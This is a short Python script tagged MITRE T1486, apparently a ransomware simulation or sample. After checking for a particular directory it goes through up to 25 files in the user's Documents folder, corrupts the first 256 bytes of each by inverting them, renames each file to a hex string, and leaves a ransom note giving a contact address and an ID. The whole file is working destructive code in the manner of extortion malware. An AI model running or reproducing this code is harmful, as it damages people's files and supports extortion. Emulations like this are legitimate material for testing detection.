#!/usr/bin/env python3
# T1486: flips the first bytes of each document and hides their names.
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
docs = Path.home() / "Documents"
for p in [p for p in docs.rglob("*") if p.is_file()][:25]:
    with p.open("r+b") as f:
        head = f.read(256)
        f.seek(0)
        f.write(bytes(255 - b for b in head))
    p.rename(p.with_name(p.name.encode().hex()[:200]))
(docs / "info.txt").write_text("Want them back? Write to desk@back.example with ID 0001.\n")
